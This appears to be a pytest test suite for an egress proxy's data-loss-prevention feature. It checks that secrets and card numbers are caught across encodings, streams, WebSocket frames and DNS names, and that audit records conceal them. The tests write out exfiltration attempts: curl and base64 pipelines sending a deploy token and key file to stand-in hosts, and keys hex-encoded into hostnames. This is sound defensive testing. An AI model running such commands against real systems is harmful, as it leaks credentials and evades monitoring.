"""Leaks are stopped on the wire, and their records say where they were but not what."""

import base64
import gzip
import hashlib
import json
import os
import re
import string
import subprocess
import urllib.parse
import zlib
from pathlib import Path

import brotli
import pytest
import zstandard
from harness.egret import KEY, wait_until
from harness.inside import HOST, Inside
from harness.origin import Origin

OTHER = "other.example.test"
CARD = "4539 5787 6362 1486"
UPGRADE = {"Connection": "Upgrade", "Upgrade": "websocket"}


def github_token(body="madeUp0123456789abcdefghijKLMN"):
    digits = string.digits + string.ascii_uppercase + string.ascii_lowercase
    number = zlib.crc32(body.encode())
    return "ghp_" + body + "".join(digits[number // 62**i % 62] for i in reversed(range(6)))


TOKEN = github_token()


def start(egret, origin, dlp=None, allow=(HOST, OTHER)):
    egret.env["REAL_KEY"] = KEY
    egret.write_policy(
        f"allow: {json.dumps(allow)}",
        f"credentials: {{API_KEY: {{hosts: [{HOST}], source: 'env:REAL_KEY'}}}}",
        f"dlp: {json.dumps(dlp)}",
        origin.upstream(),
    )
    return Inside(egret)


def post(run, body, headers=(), host=OTHER):
    return run.connect(host).request(
        "POST", "/", headers, body.encode() if isinstance(body, str) else body
    )


def details(record, *keys):
    return [tuple(detail[key] for key in keys) for detail in record.get("finding_details", [])]


def assert_not_kept(egret, said, *texts):
    kept = said + "".join(path.read_text() for path in egret.state.glob("audit/*/*.jsonl"))
    assert "request" in kept and not any(text in kept for text in texts)


def collect_pieces(origin):
    """What reaches the origin of an upload, also of one that breaks off."""
    pieces = []

    def read(exchange):
        for piece in exchange.chunks():
            pieces.append(piece)
        exchange.reply()

    origin.routes["/"] = read
    return pieces


def masked_frame(first_byte, payload, mask=b"\x01\x22\x43\x64"):
    hidden = bytes(byte ^ mask[i % 4] for i, byte in enumerate(payload))
    return bytes([first_byte, 0x80 | len(payload)]) + mask + hidden


def open_websocket(run, origin):
    @origin.route("/socket")
    def listen(exchange):
        exchange.send(b"HTTP/1.1 101 OK\r\nConnection: Upgrade\r\nUpgrade: websocket\r\n\r\n")
        exchange.hang_up()
        while chunk := exchange.rfile.read1():
            exchange.seen.body += chunk

    client = run.connect(OTHER).begin("GET", "/socket", UPGRADE)
    client.read_until()
    return client


def test_a_real_value_is_denied_in_every_place_and_encoding(egret, origin):
    run = start(egret, origin, {"secrets": "off"}, ["**.example.test"])
    raw = KEY.encode()
    login = "Basic " + base64.b64encode(b"me:" + raw).decode()
    in_labels = f"{raw.hex()[:60]}.{raw.hex()[60:]}.example.test"
    attempts = [
        ("host", run.get(host=in_labels)),
        ("path", run.get(f"/a/{KEY}", host=OTHER)),
        ("query", run.get("/?a=" + "".join(f"%{byte:02x}" for byte in raw), host=OTHER)),
        ("header:x-note", run.get(host=OTHER, headers={"X-Note": raw.hex()})),
        ("header:authorization", run.get(host=OTHER, headers={"Authorization": login})),
        ("header", run.get(host=OTHER, headers={KEY: "as a name"})),
        *[("body", post(run, base64.b64encode(b"x" * shift + raw))) for shift in range(3)],
        ("body", post(run, "".join(f"\\u{byte:04x}" for byte in raw), host=HOST)),
        ("body", post(run, base64.encodebytes(b"x" * 40 + raw))),
        ("body", post(run, json.dumps(f"{raw.hex()[:60]}\n{raw.hex()[60:]}\n"))),
        ("body", post(run, b"a " * 500_000 + raw)),
        ("body", post(run, gzip.compress(raw * 3), {"Content-Encoding": "gzip"})),
        ("body", post(run, brotli.compress(raw * 3), {"Content-Encoding": "br"})),
        ("body", post(run, zstandard.compress(raw * 3), {"Content-Encoding": "zstd"})),
    ]
    said = run.finish() + "".join(response.body.decode() for _, response in attempts)
    assert origin.connections == 0
    for (place, response), record in zip(attempts, egret.audit(), strict=True):
        assert response.headers["Egret-Denied"] == "dlp"
        assert details(record, "name", "kind", "place")[0] == ("credential_leak", "API_KEY", place)
    assert_not_kept(egret, said, KEY[-20:], raw.hex()[:40], raw.hex()[-40:])


@pytest.mark.parametrize(("leak", "name"), [(KEY, "credential_leak"), (TOKEN, "secret")])
def test_a_stream_is_cut_off_before_the_match(egret, origin, leak, name):
    pieces = collect_pieces(origin)
    call = start(egret, origin, {"secrets": "deny"}).connect(OTHER).open("POST", "/")
    call.write(b"a first line\n" + leak[:12].encode())
    wait_until(lambda: pieces, "the first line has arrived")
    call.write(leak[12:].encode() + b"\n")
    assert call.client.response().headers["Egret-Denied"] == "dlp"
    record = egret.outcome()
    assert b"".join(pieces) == b"a first line\n"
    assert (record["outcome"], record["status"], record["findings"][0]) == ("cut_off", 403, name)
    for source in ([], ["--log", egret.state]):
        assert [denial["reason"] for denial in egret.audit("--deny", *source)] == ["dlp"]
    assert "dlp" in egret("why").stdout


def ranked(egret):
    return egret("audit", "report").stdout


@pytest.mark.parametrize("ends", [True, False])
def test_a_secret_in_a_stream_is_in_the_log_before_the_origin_has_it(egret, origin, ends):
    pieces = collect_pieces(origin)
    run = start(egret, origin)
    call = run.connect(OTHER).open("POST", "/")
    call.write(f"{TOKEN} and more\n".encode())
    wait_until(lambda: pieces, "it has arrived")
    if ends:
        call.end()
        egret.outcome()
    run.process.kill()
    (record,) = egret.audit("--finding", "secret", event="finding")
    assert (record["host"], record["request"]) == (OTHER, egret.audit()[0]["seq"])
    assert "a secret, in 1 allowed request" in ranked(egret)


def test_names_are_searched_in_any_case_and_where_no_request_follows(egret, origin):
    key_id = "AKIA" + "MADEUP234567ABCD"
    run = start(egret, origin, {"canaries": ["BAIT"]})
    run.resolve(f"{TOKEN}.a.test")
    run.resolve(f"{run.env['BAIT']}.b.test")
    assert run.get(host=f"{key_id.lower()}.c.test").status == 403
    with pytest.raises(ConnectionError):
        run.dial((run.resolve(f"{key_id}.d.test"), 25))
    wait_until(lambda: egret.audit(event="connect"), "the refusal is logged")
    said = run.finish() + egret("audit", "--json").stdout
    assert key_id.lower() not in said.lower() and TOKEN.lower() not in said.lower()
    found = [(r["event"], *r["findings"]) for r in egret.audit(event=None) if r.get("findings")]
    assert sorted(found) == sorted(
        [("dns", "secret")] * 2 + [("dns", "canary"), ("request", "secret"), ("connect", "secret")]
    )
    assert "a canary, stopped" in ranked(egret)


def test_what_left_is_not_crowded_out_by_what_was_stopped(egret, origin):
    run = start(egret, origin, {"canaries": ["BAIT"]}, allow=(OTHER, "gone.example.test"))
    for number in range(12):
        post(run, run.env["BAIT"], host=f"site{number}.test")
    assert post(run, TOKEN).status == 200
    assert post(run, TOKEN, host="gone.example.test").status in (502, 504)
    run.finish()
    assert ranked(egret).count("a secret, in 1 allowed request") == 1
    assert egret.audit("--host", "gone.example.test")[0]["bytes_out"] == 0


def test_a_large_body_and_trailers_are_searched_too(egret, origin):
    pieces = collect_pieces(origin)
    run = start(egret, origin)
    assert post(run, b"a " * 1_000_000 + KEY.encode()).headers["Egret-Denied"] == "dlp"
    assert KEY[:3].encode() not in b"".join(pieces)
    call = run.connect(OTHER).open("POST", "/")
    call.end({"X-Last": KEY})
    assert call.client.response().headers["Egret-Denied"] == "dlp"
    assert (
        post(run, b"not gzip", {"Content-Encoding": "gzip"}).headers["Egret-Denied"]
        == "body_unreadable"
    )


def test_a_websocket_message_is_redacted_or_stopped_across_its_frames(egret, origin):
    client = open_websocket(start(egret, origin, {"secrets": "redact"}), origin)
    token = TOKEN.encode()

    def frames(text):
        return (
            masked_frame(0x01, text[:15])
            + masked_frame(0x89, b"ping")
            + masked_frame(0x80, text[15:], b"abcd")
        )

    client.send(frames(b"use " + token + b" now"))
    expected = frames(b"use " + b"*" * len(token) + b" now")
    wait_until(lambda: origin.requests[0].body == expected, "the message has arrived")
    client.send(frames(base64.b64encode(KEY.encode())))
    record = egret.outcome()
    assert origin.requests[0].body == expected and record["outcome"] == "cut_off"
    assert details(record, "name", "place") == [
        ("secret", "message"),
        ("credential_leak", "message"),
    ]


def test_by_default_a_secret_is_flagged_and_passes_and_a_phantom_is_no_finding(egret, origin):
    run = start(egret, origin)
    assert run.get(f"/a/{TOKEN}/b?c=%67{TOKEN[1:]}", host=OTHER).status == 200
    assert post(run, json.dumps({"log": f"token:\n{TOKEN}", "card": CARD})).status == 200
    assert post(run, f"{run.env['API_KEY']} {TOKEN[:-6]}000000 AKIAIOSFODNN7EXAMPLE").status == 200
    assert run.get(f"/{TOKEN}", host="denied.example.test").status == 403
    assert run.get(f"/{TOKEN}", headers={"Host": OTHER}).status == 403
    said = run.finish()
    assert TOKEN in origin.requests[0].target and TOKEN.encode() in origin.requests[1].body

    in_url, in_body, clean, *_ = egret.audit()
    fingerprint = hashlib.sha256(TOKEN.encode()).hexdigest()[:12]
    assert in_url["path"] == "/a/[concealed:github_token]/b"
    assert details(in_url, "place") == [("path",), ("query",)]
    assert details(in_body, "kind", "fingerprint", "action") == [
        ("github_token", fingerprint, "flag")
    ]
    assert clean["findings"] == []
    assert_not_kept(egret, said, TOKEN[4:])


def test_redaction_keeps_a_body_well_formed(egret, origin):
    key = subprocess.check_output(["openssl", "genpkey", "-algorithm", "RSA"], text=True)
    run = start(
        egret, origin, {"secrets": "redact", "pii": {"action": "redact", "kinds": ["card"]}}
    )
    body = json.dumps({"key": key, "card": CARD, "mail": "someone@example.test"}).encode()
    post(run, body, {"X-Note": f"a {TOKEN}"})
    post(run, zstandard.compress(body), {"Content-Encoding": "zstd"})
    call = run.connect(OTHER).open("POST", "/")
    for at in range(0, len(body), 100):
        call.write(body[at : at + 100])
    call.end()
    assert call.client.response().status == 200

    assert origin.requests[0].headers["X-Note"] == "a " + "*" * len(TOKEN)
    for seen in origin.requests:
        fields = json.loads(seen.body)
        assert fields["card"] == "*" * len(CARD) and fields["mail"] == "someone@example.test"
        assert fields["key"].lstrip("*") == "-----END PRIVATE KEY-----\n"
    expected = hashlib.sha256("".join(key.splitlines()[1:-1]).encode()).hexdigest()[:12]
    run.finish()
    assert all(
        ("private_key", expected) in details(r, "kind", "fingerprint") for r in egret.audit()
    )


def test_patterns_and_exceptions(egret, origin):
    dlp = {
        "secrets": {"action": "deny", "except": [f"POST {HOST}"]},
        "patterns": {
            "ticket": r"(?i)acme-\d{6}",
            "plan": {"match": "Project [A-Z]\\w+", "action": "deny"},
        },
    }
    run = start(egret, origin, dlp)
    assert [post(run, TOKEN, host=host).status for host in (HOST, OTHER)] == [200, 403]
    assert post(run, KEY, host=HOST).status == 403
    assert post(run, "see ACME-123456 and acme-654321").status == 200
    assert b"a pattern's match (plan)" in post(run, "about Project Nightjar.").body
    assert_not_kept(egret, run.finish(), "Nightjar", "123456 ")
    assert details(egret.audit()[3], "name", "kind") == [("pattern", "ticket")] * 2


def test_responses_are_searched_where_a_detector_asks(egret, origin):
    dlp = {
        "secrets": {"action": "deny", "responses": True},
        "pii": {"action": "redact", "responses": True},
    }
    run = start(egret, origin, dlp)
    zipped = gzip.compress(f"card {CARD}.".encode())
    origin.routes["/card"] = lambda e: e.reply(
        200, zipped, {"Content-Encoding": "gzip", "X-To": "a@b.test"}
    )
    origin.routes["/token"] = lambda e: e.reply(200, TOKEN.encode())
    response = run.get("/card")
    assert (response.body, response.headers["X-To"]) == (
        b"card " + b"*" * len(CARD) + b".",
        "*" * 8,
    )
    assert run.get("/token").headers["Egret-Denied"] == "dlp"
    run.finish()
    assert details(egret.audit()[1], "place", "action") == [("response_body", "deny")]


def test_canaries_are_planted_and_may_never_leave(egret, origin):
    start(egret, origin, {"secrets": "off", "canaries": ["DEPLOY_TOKEN", "~/.deploy/key"]}).finish()
    said = egret.sh(
        f"""
        curl -sS "https://{OTHER}/?a=$DEPLOY_TOKEN"
        base64 ~/.deploy/key | curl -sS --data-binary @- https://{HOST}/
        getent hosts "$DEPLOY_TOKEN.example.test" >/dev/null; echo "$DEPLOY_TOKEN"
        """
    )
    assert origin.requests == []
    assert [details(r, "name", "kind") for r in egret.audit()] == [
        [("canary", "DEPLOY_TOKEN")],
        [("canary", "~/.deploy/key")],
    ]
    value = said.stdout.split()[-1]
    assert_not_kept(egret, said.stderr, value, value.lower())


def test_a_request_that_is_denied_anyway_has_its_findings_and_quotes_none(egret, origin):
    run = start(egret, origin, {"canaries": ["BAIT"]}, [f"GET {HOST}"])
    said = post(run, run.env["BAIT"], host="denied.example.test").body
    said += run.get(headers={"Host": TOKEN}).body
    said += run.get(headers={"X-HTTP-Method-Override": TOKEN}).body
    assert b"egret allow" not in said
    assert_not_kept(egret, said.decode() + run.finish(), TOKEN[4:20], TOKEN[4:20].upper())
    assert egret.audit()[0]["findings"] == ["canary"]


def test_secrets_in_forms_and_after_letters_are_denied_and_signed_urls_are_not(egret, origin):
    run = start(egret, origin, {"secrets": "deny", "pii": "deny"})
    form = {"Content-Type": "application/x-www-form-urlencoded"}
    assert post(run, urllib.parse.urlencode({"c": CARD}), form).status == 403
    assert post(run, f"\x1b[32m{TOKEN}").status == 403
    key_id = "AKIAMADEUPKEYID23456"
    assert run.get(f"/f?X-Amz-Credential={key_id}%2F1", host=OTHER).status == 200
    assert run.get(f"/f?id={key_id}", host=OTHER).status == 403


def test_a_tunnels_name_is_searched(egret, authority):
    with Origin(authority) as origin:
        run = start(egret, origin, allow=["tcp:**.tunnels.test:22"])
        name = KEY.encode().hex()
        client = run.dial()
        client.sendall(f"CONNECT {name[:60]}.{name[60:]}.tunnels.test:22 HTTP/1.0\r\n\r\n".encode())
        record = egret.outcome("connect")
    assert (record["reason"], record["host"]) == ("dlp", "[concealed:API_KEY]")


def test_a_rule_can_have_hashes_recorded_or_bodies_kept(egret, origin):
    rules = [{"host": HOST, "record": "body"}, {"host": OTHER, "record": "hash"}]
    run = start(egret, origin, {"secrets": "off"}, rules)
    answer = gzip.compress(b"words " * 20_000)
    origin.routes["/"] = lambda e: (
        e.read_body(),
        e.reply(200, answer, {"Content-Encoding": "gzip"}),
    )
    body = f"text={urllib.parse.quote('a ' + TOKEN)}"
    for host in [HOST, OTHER]:
        assert post(run, body, host=host).body == answer
    run.finish()
    kept, hashed = egret.audit()
    for record in [kept, hashed]:
        assert record["body_out_sha256"] == hashlib.sha256(body.encode()).hexdigest()
        assert record["body_in_sha256"] == hashlib.sha256(answer).hexdigest()
    assert kept["body_out"] == "text=a%20[concealed:github_token]" and "body_out" not in hashed
    assert kept["body_in"] == ("words " * 20_000)[:65536] + "…" and kept["truncated"] == ["body_in"]


@pytest.mark.parametrize(
    ("section", "message"),
    [
        ("dlp: {secrets: block}", "deny"),
        ("dlp: {pii: {kinds: [cards]}}", 'unknown kind "cards"'),
        ("dlp: {patterns: {a: '(b'}}", "cannot take this pattern"),
        ("dlp: {patterns: {a: 'b*'}}", "cannot take this pattern"),
        ("dlp: {patterns: {a: {action: deny}}}", "needs `match`"),
        ("dlp: {canaries: [../key]}", "a canary is"),
        ("dlp: {canaries: [PATH]}", "give the canary another name"),
        ("deny: [{host: a.test, record: hash}]", "for a rule under `allow`"),
    ],
)
def test_a_mistake_in_the_policy_gets_its_place(egret, section, message):
    egret.policy.write_text(f"version: 1\n{section}\n")
    said = egret("validate", status=2).stderr
    assert "egret.yaml:2:" in said and message in said


def system_files(size):
    """Lock files and source code from the system's packages, to this many bytes."""
    roots = [Path("/usr/lib"), Path("/usr/share"), Path("/usr/include")]
    for patterns in [["*lock.json", "*.lock", "go.sum"], ["*.js", "*.py"], ["*.h", "*.hpp"]]:
        found = [path for root in roots for pattern in patterns for path in root.rglob(pattern)]
        for path in sorted(found):
            if size > 0 and path.is_file() and os.access(path, os.R_OK):
                size -= path.stat().st_size
                yield path


@pytest.mark.clients
def test_100_mb_of_ordinary_files_have_nothing_denied_but_real_keys(egret, origin):
    origin.routes["/"] = lambda exchange: (sum(map(len, exchange.chunks())), exchange.reply())
    run = start(egret, origin, {"secrets": "deny"})
    client, denied = run.connect(OTHER), []
    files = list(system_files(100_000_000))
    for path in files:
        if client.request("POST", "/", body=path.read_bytes()).status != 200:
            client = run.connect(OTHER)
            denied.append(path)
    size = sum(path.stat().st_size for path in files)
    locks = sum(path.suffix not in (".js", ".py", ".h", ".hpp") for path in files)
    print(f"{len(files)} files ({locks} lock files), {size} bytes; denied: {denied}")
    assert size >= 100_000_000
    print([details(record, "kind") for record in egret.audit("--deny")])
    whole_key = re.compile(rb"PRIVATE KEY-----\s+[\w+/]{40}|['\"]AIza[\w-]{35}['\"]")
    assert [path for path in denied if not whole_key.search(path.read_bytes())] == []
